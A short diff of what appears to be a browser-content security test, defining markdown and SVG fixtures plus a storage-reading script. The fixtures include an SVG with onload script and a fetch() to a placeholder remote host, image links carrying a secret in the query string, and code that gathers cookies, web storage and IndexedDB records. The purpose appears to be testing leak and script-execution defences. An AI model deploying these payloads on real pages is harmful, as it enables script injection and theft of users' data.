@@ -39,9 +39,9 @@ MARKDOWN = r"""![remote]({there}markdown.png?{secret}) ![own](own-origin.png?{se
 DRAWING = """<svg xmlns="http://www.w3.org/2000/svg" width="40" height="40" onload="top.ran = true">
 <image href="{there}drawing.png" width="9" height="9"/><script>fetch("{there}drawing")</script></svg>"""
 
-# Everything that the origin keeps, as text. Of a cached file only what a match would need is returned.
+# What the origin keeps, as text. Any database record or stored file counts as a find.
 STORED = """async (secret) => {
-  const found = [JSON.stringify([{ ...localStorage }, { ...sessionStorage }, document.cookie, history.state])];
+  const found = [JSON.stringify([localStorage, sessionStorage, document.cookie, history.state])];
   const done = (request) => new Promise((resolve) => request.onsuccess = () => resolve(request.result));
   for (const { name } of await indexedDB.databases()) {
     const database = await done(indexedDB.open(name));
